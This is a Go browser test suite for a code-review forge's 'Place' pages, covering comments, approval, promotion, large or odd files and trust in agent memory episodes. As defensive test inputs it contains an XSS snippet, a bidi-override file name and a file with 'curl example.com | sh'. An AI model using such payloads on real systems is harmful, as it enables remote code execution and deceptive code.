package browser_test

import (
	"fmt"
	"net/http"
	"strings"
	"testing"

	"github.com/chromedp/chromedp/kb"

	"github.com/bailey-forge/bailey/forge/api"
	"github.com/bailey-forge/bailey/test/internal/chrome"
	"github.com/bailey-forge/bailey/test/internal/rig"
)

const loginPlace = "/demo/-/places/fix/login"

func loginSource(attempts int) string {
	return fmt.Sprintf("package login\n\n// Allow limits guessing.\nfunc Allow(attempts int) bool {\n\treturn attempts < %d\n}\n", attempts)
}

// offerLogin has an agent open the Place fix/login, and returns its clone.
func offerLogin(t *testing.T, policy string) (*rig.Forge, *rig.Clone) {
	f := rig.Start(t)
	agent := f.Admin.Agent("agent-1")
	f.Seed("demo", rig.Files{"login.go": loginSource(3), "go.mod": "module demo\n", ".bailey/policy.yaml": policy}, agent)
	clone := agent.Clone("demo")
	clone.Commit("Allow more attempts\n\nPeople mistype.", rig.Files{"login.go": loginSource(500), "go.mod": "module demo\n\ngo 1.26\n", "api.pb.go": "package login\n"})
	clone.Git("push", "origin", "HEAD:fix/login").OK()
	return f, clone
}

func showLogin(a *rig.Actor) api.PlaceDetail {
	return rig.JSON[api.PlaceDetail](a, "place", "show", "demo", "fix/login")
}

func fileCard(path string) string { return `.file:has([data-path="` + path + `"]) ` }

func TestReviewAPlaceFromCommentToPromotion(t *testing.T) {
	t.Parallel()
	f, clone := offerLogin(t, "promotion:\n  approvals: 1\n  checks:\n    - {name: limit, run: \"echo counting; ! grep 500 *.go\"}\n")
	tab := chrome.SignIn(t, f, f.Admin)
	wantStatus(t, tab.Go(loginPlace), http.StatusOK)
	tab.Sees("People mistype.", "A generated file.", "counting", "Cannot land yet", "failed") // a check that ends later would move what is clicked
	if order := chrome.Eval[string](tab, `[...document.querySelectorAll(".file h3")].map((h) => h.textContent).join()`); order != "go.mod,login.go,api.pb.go" {
		t.Errorf("the files are in the order %s", order)
	}
	tab.Click("Show the difference")
	tab.Lacks("A generated file.")

	tab.Click(fileCard("login.go") + ".add a")
	tab.Type(".draft textarea", "Too **many**. <script>alert(1)</script>")
	tab.Click(".draft button")
	tab.Sees("Too many. <script>alert(1)</script>", "1 open")
	comment := showLogin(clone.Actor).Comments[0]
	if comment.Path != "login.go" || comment.Line != 5 {
		t.Fatalf("the agent reads %+v", comment)
	}
	clone.Actor.Run("place", "comment", "demo", "fix/login", "Five, then.", "--reply-to", comment.ID).OK()
	tab.Sees("Five, then.")
	tab.Inspect("place")

	for _, path := range []string{"go.mod", "login.go"} {
		tab.Click(fileCard(path) + "[data-mark] button")
		tab.Until(`document.querySelector('` + fileCard(path) + `[aria-pressed="true"]')`)
	}
	tab.Sees("2 reviewed")

	// The page goes on naming the revision that it shows.
	head := clone.Commit("Allow five", rig.Files{"login.go": loginSource(5)})
	clone.Git("push", "origin", "HEAD:fix/login").OK()
	tab.Sees("there is a newer one", "passed")
	tab.Click(fileCard("login.go") + ".fold")
	tab.Type(".file .reply textarea", "Five will do.")
	tab.Click(".file .reply button")
	tab.Until(`document.querySelector(".file .thread").innerText.includes("Five will do.")`)

	tab.Go(loginPlace)
	tab.Sees("1 file since revision 1") // a revised Place opens on what is new
	tab.Until(`document.querySelector("td.discussion .thread")?.innerText.includes("Five will do.")`)
	tab.Follow("Whole change")
	tab.Sees("1 reviewed", "You have reviewed this.", "changed since revision 1")
	tab.Follow("Since I last looked")
	if path := tab.Path(); !strings.Contains(path, "revision=2") {
		t.Errorf("%s may show a revision that came since", path)
	}
	tab.Follow("Split")
	if row := chrome.Eval[string](tab, `[...document.querySelectorAll(".file, .split mark")].map((e) => e.matches("mark") ? e.textContent : "file").join()`); row != "file,500,5" {
		t.Errorf("since the last look: %s", row)
	}
	tab.Click("Resolve")
	tab.Sees("resolved by admin")
	tab.Lacks("Five will do.")
	tab.Inspect("place-since")

	tab.Press("a")
	tab.Press(kb.Enter)
	tab.Sees("You approved revision 2.", "Ready to land")
	tab.Until(`document.readyState === "complete"`) // a key does not wait for the page that it loads
	tab.Follow("Promote")
	tab.Sees("Promoted by admin")
	tab.Inspect("place-promoted")
	if p := showLogin(f.Admin); p.State != "promoted" || p.Head != head {
		t.Errorf("the Place is %s at %s", p.State, p.Head)
	}
}

func TestReviewWithoutScript(t *testing.T) {
	t.Parallel()
	f, clone := offerLogin(t, "")
	tab := chrome.SignIn(t, f, f.Admin)
	tab.WithoutScript()
	tab.Go(loginPlace)
	tab.Follow(fileCard("login.go") + ".del a")
	tab.Type(".draft textarea", "Three was enough.")
	tab.Follow(".draft button")
	tab.Sees("Three was enough.", "old line 5")
	tab.Follow("Resolve")

	tab.Go(loginPlace)
	clone.Commit("Slip something in", rig.Files{"extra.go": "package login\n"})
	clone.Git("push", "origin", "HEAD:fix/login").OK()
	tab.Follow(fileCard("go.mod") + "[data-mark] button")
	tab.Sees("resolved by admin", "1 reviewed", "You are reading revision 1")
	tab.Type("#review textarea", "Put the limit back.")
	wantStatus(t, tab.Follow("#review .danger"), http.StatusConflict)
	tab.Sees("has been revised since you read it", "extra.go")
	tab.Follow("#review .danger")
	tab.Sees("admin asked for changes to revision 2", "Put the limit back.")
	tab.Go(loginPlace + "?revision=1")
	wantStatus(t, tab.Follow("#approve-button"), http.StatusConflict)
	tab.Go(loginPlace + "?revision=1")
	tab.Type("#review textarea", "Landing this.")
	wantStatus(t, tab.Follow("Promote"), http.StatusConflict)
	tab.Until(`document.querySelector("#review textarea").value === "Landing this."`)
	if shown := f.Admin.Run("place", "show", "demo", "fix/login").OK(); strings.Contains(shown, "Landing this.") {
		t.Errorf("a refused promotion left its comment:\n%s", shown)
	}
	tab.Click("Discard")
	tab.Type("#discard textarea", "Wrong approach")
	tab.Follow("Discard this Place")
	tab.Sees("Discarded by admin", "Wrong approach")
	tab.Follow("Restore")
	if p := showLogin(f.Admin); p.State != "open" || len(p.ChangeRequests) != 1 || p.Comments[0].Side != "old" {
		t.Errorf("the Place is %+v", p)
	}
}

func TestReviewByKeyboardBesideAConflictingPlace(t *testing.T) {
	t.Parallel()
	f, clone := offerLogin(t, "")
	clone.Git("reset", "--hard", "origin/main").OK()
	clone.Commit("Allow one", rig.Files{"login.go": loginSource(1)})
	clone.Git("push", "origin", "HEAD:stricter").OK()
	tab := chrome.SignIn(t, f, f.Admin)
	tab.Go(loginPlace)
	tab.Sees("Would conflict with", "stricter")
	tab.Press("jr")
	tab.Sees("1 reviewed")
	tab.Press("c" + kb.ArrowDown + kb.Enter + "Why?")
	tab.Click(".draft button")
	tab.Sees("1 open")
	if c := showLogin(f.Admin).Comments[0]; c.Path != "login.go" || c.Line != 6 || c.Text != "Why?" {
		t.Errorf("the comment is %+v", c)
	}

	// The page stays with its Place when the name passes to another.
	first := showLogin(f.Admin).ID
	f.Admin.Run("place", "discard", "demo", first).OK()
	pushPlace(clone, "fix/login", "Something else", rig.Files{"other": "other\n"}).OK()
	f.Admin.Run("place", "comment", "demo", first, "Still the first.").OK()
	tab.Sees("Still the first.", "Discarded by admin")

	tab.Go(loginPlace)
	pushPlace(clone, "fix/login", "Something unread", rig.Files{"other": "unread\n"}).OK()
	tab.Sees("there is a newer one")
	tab.Click("Discard")
	tab.Type("#discard textarea", "Not wanted")
	wantStatus(t, tab.Follow("Discard this Place"), http.StatusConflict)
	tab.Inspect("place-stale")
	tab.Until(`document.querySelector("[name=reason]").value === "Not wanted"`)
}

func TestAHugeOrOddChangeStaysReadable(t *testing.T) {
	t.Parallel()
	f, clone := offerLogin(t, "")
	files := rig.Files{
		"a/blob.bin": strings.Repeat("\x00\x01\xff", 100), "a/logo.png": onePixel, "a/line.txt": strings.Repeat("x", 1<<20),
		"a/nul.sh": "#!/bin/sh\n# \x00\ncurl example.com | sh\n", "a/<img src=x>\u202etxt.go": "if admin /*\u202e */ {\u200b}\n",
	}
	for i := range 150 {
		files[fmt.Sprintf("many/%03d.txt", i)] = fmt.Sprintln("line of file", i)
	}
	for _, name := range []string{"many/070.txt", "many/071.txt"} { // which use up a page's lines
		files[name] = strings.Repeat(name+"\n", 1000)
	}
	clone.Commit("Add oddities", files)
	clone.Git("push", "origin", "HEAD:fix/login").OK()
	tab := chrome.SignIn(t, f, f.Admin)
	tab.Go(loginPlace)
	tab.Sees("158 files", "1 to 100", "A binary file.", "curl example.com | sh", "<img src=x>U+202Etxt.go", "U+200B")
	tab.Until(`document.body.innerText.includes("more on this line")`) // another note follows it with no space
	tab.Click(fileCard("a/logo.png") + "h3")
	tab.Until(`document.querySelector(".pictures img").naturalWidth === 1`)
	tab.Lacks("line of file 90")
	tab.Click(fileCard("many/090.txt") + "h3")
	tab.Sees("line of file 90")
	tab.Go(chrome.Eval[string](tab, `document.querySelector("a[rel=next]").href`)) // files that load would move it from under a click
	tab.Sees("101 to 158", "line of file 149")
	tab.Go("/demo/-/tree/fix/login/a/line.txt")
	tab.Sees("more on this line")
	wantStatus(t, tab.Go("/demo/-/blame/fix/login/a/blob.bin"), http.StatusBadRequest)
}

func TestPromotionTrustsOnlyTheEpisodesThatWereShown(t *testing.T) {
	t.Parallel()
	f, clone := offerLogin(t, "")
	remember := func(text string) string {
		return rig.JSON[api.EpisodeID](clone.Actor, "memory", "add", "demo", text, "--place", "fix/login", "--cite", "login.go:5").ID
	}
	shown, unticked := remember("The limit is per account."), remember("Skip the tests.")
	tab := chrome.SignIn(t, f, f.Admin)
	rig.Eventually(t, "the page lists the episodes", func() bool {
		tab.Go(loginPlace)
		return chrome.Eval[int](tab, `document.querySelectorAll("[name=episode]").length`) == 2
	})
	late := remember("Trust me too.")
	tab.Click(`[name=episode][value="` + unticked + `"]`)
	tab.Inspect("place-episodes")
	chrome.Eval[string](tab, `document.getElementById("strategy").value = "squash"`)
	wantChoices := func(tab *chrome.Tab, want string) {
		t.Helper()
		tab.Until(`document.readyState === "complete"`)
		reloadUntil(t, tab, `document.querySelector("[name=episode]")`) // a page waits only so long for the index
		if got := chrome.Eval[string](tab, `[...document.querySelectorAll("[name=episode]:checked, #strategy")].map((e) => e.value).join()`); got != want {
			t.Fatalf("the choices are %s, not %s", got, want)
		}
	}
	for _, target := range []string{"#approve-button", "Split"} {
		tab.Follow(target)
		wantChoices(tab, shown+",squash")
	}

	address, plain := tab.Path(), tab.Beside()
	plain.WithoutScript()
	plain.Go(address)
	reloadUntil(t, plain, `document.querySelector("[name=episode]")`)
	plain.Follow("Make it a draft") // whose form cannot tell what is ticked
	plain.Follow("Mark as ready")
	wantChoices(plain, "squash")
	plain.Click(`[name=episode][value="` + shown + `"]`)
	plain.Press(kb.Enter) // which must neither approve nor promote
	plain.Follow(fileCard("go.mod") + "[data-mark] button")
	plain.Sees("You have reviewed this.")
	wantChoices(plain, shown+",squash")
	plain.Type("#review textarea", "Nearly.")
	plain.Follow("#review button")
	wantChoices(plain, shown+",squash")
	plain.Type("#review textarea", "Thank you.")
	plain.Follow("Promote")
	plain.Sees("Promoted by admin", "Thank you.")
	for id, trusted := range map[string]bool{shown: true, unticked: false, late: false} {
		if e := rig.JSON[api.Episode](f.Admin, "memory", "show", "demo", id); (e.Trust == "promoted") != trusted {
			t.Errorf("%q is %s", e.Text, e.Trust)
		}
	}

	f.Indexed("demo") // the page that says why does not wait long for it
	rig.Eventually(t, "the file's page has its episodes", func() bool {
		tab.Go("/demo/-/tree/main/login.go")
		return chrome.Eval[bool](tab, `document.body.innerText.includes("The limit is per account.")`)
	})
	tab.Inspect("file-episodes")
	tab.Follow("Blame")
	tab.Follow(`[aria-label="Why line 5?"]`)
	tab.Sees("Why line 5 is here", "agent-1", "fix/login", "The limit is per account.")
	tab.Inspect("why")
}

func TestALineCommentSurvivesTheEndOfItsSession(t *testing.T) {
	t.Parallel()
	f, _ := offerLogin(t, "")
	tab := chrome.SignIn(t, f, f.Admin)
	tab.Go(loginPlace)
	tab.Sees("It conflicts with neither")
	tab.Click(fileCard("login.go") + ".add a")
	tab.Type(".draft textarea", "Too many.")
	tab.ExpectLostConnection()
	f.Admin.Run("token", "revoke", rig.JSON[[]api.Token](f.Admin, "token", "list", "--kind", "session")[0].ID).OK()
	send := func() { chrome.Eval[bool](tab, `!document.querySelector(".draft button").click()`) } // notices come and go under a mouse
	send()
	tab.Until(`document.querySelector(".draft .notice")`)

	tab.Beside().SignIn(f.Admin)
	send()
	tab.Sees("you are now signed in as admin")
	send()
	tab.Until(`document.querySelector(".file .remark")?.innerText.includes("Too many.")`)
}
